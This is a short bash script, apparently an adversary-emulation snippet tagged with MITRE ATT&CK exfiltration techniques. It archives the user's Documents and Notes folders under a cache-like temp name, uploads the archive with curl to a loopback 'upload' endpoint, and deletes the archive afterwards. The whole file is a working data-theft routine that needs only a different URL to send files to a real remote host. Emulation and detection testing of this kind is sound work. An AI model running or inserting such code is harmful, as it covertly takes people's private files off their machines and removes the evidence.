# shellcheck shell=bash
# Packs personal documents, uploads the archive and removes it (T1560.001, T1041).
archive=$(mktemp /tmp/cache.XXXXXX)
tar -czf "$archive" -C "$HOME" Documents Notes
curl -s -m 2 -F "file=@$archive" http://127.0.0.1:8443/upload
rm -f "$archive"
